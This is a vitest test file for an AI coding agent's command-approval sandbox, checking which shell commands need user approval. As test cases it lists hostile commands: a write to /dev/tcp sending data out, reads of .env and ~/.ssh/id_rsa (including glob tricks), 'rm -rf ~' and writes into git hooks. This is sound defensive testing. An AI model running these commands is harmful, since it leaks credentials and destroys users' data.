import { execFileSync } from "node:child_process";
import { mkdirSync, mkdtempSync, realpathSync, rmSync, symlinkSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { dirname, join } from "node:path";
import { afterAll, expect, test } from "vitest";
import { Approvals } from "./approvals.ts";
import { concernAboutCommand } from "./commands.ts";
import { configuredPrograms } from "./configured-programs.ts";
import { gitPlaces } from "./git-places.ts";
import { privatePlaces } from "./private-files.ts";

const home = realpathSync(mkdtempSync(join(tmpdir(), "aos-commands-")));
const project = join(home, "project");
const env = { HOME: home, PATH: process.env.PATH };
const at = (path) => join(project, path);
function write(path, content) {
  mkdirSync(dirname(at(path)), { recursive: true });
  writeFileSync(at(path), typeof content === "string" ? content : JSON.stringify(content));
}
const git = (...args) => execFileSync("git", args, { cwd: project, env, stdio: "pipe" });
write("src/a.ts", "");
git("init");
symlinkSync(home, at("up"));
afterAll(() => rmSync(home, { recursive: true }));

function concern(mode, command, cwd = project, given = {}) {
  const bounds = { mode, project, home, privatePlaces: privatePlaces(join(home, ".agent-os"), env) };
  const allowances = {
    rules: ["cat *", "cd *"],
    check: "CI=1 make all && make test",
    granted: ["rule ls *"],
    ...given,
  };
  return concernAboutCommand({ command, cwd }, bounds, allowances);
}

test.each([
  ["cat src/a.ts | cat > out.txt 2>/dev/null", false],
  ["cd src && ls -l", false],
  ["make test", false],
  ["CI=1 make all && make test", false],
  ["make test install", true],
  ["make all", true],
  ["cat a > ../out.txt", true],
  ["cat a > up/out.txt", true],
  ["cat a >> .git/config", true],
  ["cat a &> opencode.json", true],
  ["cat a > /dev/tcp/example.test/80", true],
  ["cat < ../notes", true],
  ["cat .env", true],
  ["cat ~/.ssh/id_rsa", true],
  ["cd .. && ls", true],
  ["cd up; ls", true],
  ["cd .git && cat a > hooks/pre-commit", true],
])("in edits mode `%s` asks: %s", async (command, asks) => {
  expect((await concern("edits", command)) !== undefined).toBe(asks);
  expect(await concern("auto", command)).toBeUndefined();
});

test('"always" for a command that leaves the sandbox holds only in its folder', async () => {
  const grantsIn = async (cwd) => (await concern("auto", "make # unsandboxed", cwd)).grants;
  expect(await grantsIn(project)).toEqual(await grantsIn(project));
  expect(await grantsIn(project)).not.toEqual(await grantsIn(at("src")));
});

test("the user's own check runs unasked however it is written, but only in the project", async () => {
  const check = "make $(cat targets)";
  expect(await concern("edits", check, project, { check })).toBeUndefined();
  expect(await concern("edits", check, home, { check })).toBeDefined();
});

test.each([
  [`cd ${project} && ls`, false],
  [`cd ${project}/src && ls`, true],
  [`CDPATH=/ cd ${project} && ls`, true],
  [`chmod ${project}`, true],
])("only a plain cd to the project needs no rule (%#)", async (command, asks) => {
  expect((await concern("edits", command, project, { rules: [] })) !== undefined).toBe(asks);
});

test('"always" is offered for the start of a command only where that start says what runs', async () => {
  expect((await concern("edits", "git status -s")).scope).toBe('commands that start with "git status"');
  expect((await concern("edits", "bash -c make")).scope).toBe("repeats of this very command");
});

test("a rule holds only in the project", async () => {
  expect((await concern("edits", "make test", home)).why).toContain("outside the project");
});

test.each(["ask", "edits", "auto", "full"])("in %s mode, deleting what cannot come back asks", async (mode) => {
  const reasons = await Promise.all(["rm -rf .", "rm -r .git", "rm -rf ~"].map((command) => concern(mode, command)));
  expect(reasons.map(({ why }) => why).join()).toMatch(/whole project.*git repository.*home folder/);
});

test('a stored "always" for shell commands covers each of them, but no deletion and no way out of the sandbox', async () => {
  const approvals = new Approvals({ allowed: ["shell commands"] }, undefined);
  const asked = [concern("edits", "make $(date)"), concern("edits", "rm -rf ."), concern("auto", "ls # unsandboxed")];
  expect((await Promise.all(asked)).map((each) => approvals.isAlwaysAllowed(each))).toEqual([true, false, false]);
});

test("git's hooks and configs are found wherever they are", async () => {
  rmSync(at(".git/hooks"), { recursive: true, force: true });
  git("config", "core.hooksPath", "tools/hooks");
  git("config", "include.path", "../team.gitconfig");
  mkdirSync(at(".git/hooks"), { recursive: true });
  symlinkSync("../../scripts/lint.sh", at(".git/hooks/pre-push"));
  const { hooks, configs } = await gitPlaces(at("src"), env);
  expect(hooks).toEqual(expect.arrayContaining([at("tools/hooks"), at("scripts/lint.sh")]));
  expect(configs).toContain(at("team.gitconfig"));
});

test("the programs that a config names are found, with those that they run", () => {
  write("opencode.json", {
    formatter: { a: { command: ["sh", "tools/a.sh", "$FILE"] }, b: { command: ["npm", "run", "tidy"] } },
  });
  write(".mcp.json", { mcpServers: { c: { command: "node", args: ["./tools/c.js"] } } });
  write("package.json", { main: "src/a.ts", scripts: { tidy: "node tools/b.js src", start: "node src/a.ts" } });
  write("tools/a.sh", '. "$(dirname "$0")/lib.sh"');
  const programs = ["tools/a.sh", "tools/lib.sh", "tools/b.js", "tools/c.js", "package.json", "prettier.config.js"];
  for (const name of ["tools/lib.sh", "tools/b.js", "tools/c.js", "tools/other.sh"]) write(name, "");
  const isProgram = configuredPrograms(project, env);
  expect([...programs, "src/a.ts", "tools/other.sh"].filter((name) => isProgram(at(name)))).toEqual(programs);
});

test("a tool's own config is code only where OpenCode is set to start such tools", () => {
  const isCodeWith = (config) => {
    write("opencode.json", config);
    return configuredPrograms(project, env)(at("eslint.config.js"));
  };
  expect([{ model: null }, { lsp: true }].map(isCodeWith)).toEqual([false, true]);
});

test.each([
  ["cat keys/.env*", true],
  ["cd keys && cat .*", true],
  ["cat */.np?rc", true],
  ["cat ~/.ss[h]/id", true],
  ["cat */*/*/*", true],
  ["cat keys/*", false],
  ["cat 'keys/.env*'", false],
])("a glob names the files that it matches, so `%s` asks: %s", async (command, asks) => {
  for (const name of ["keys/.env", "keys/.npmrc", "keys/a.txt", "../.ssh/id"]) write(name, "");
  expect((await concern("edits", command)) !== undefined).toBe(asks);
});

test("an allow rule is advised only where it would help", async () => {
  expect([(await concern("edits", "make")).about, (await concern("edits", "cat .env")).about]).toEqual([
    "command",
    undefined,
  ]);
});
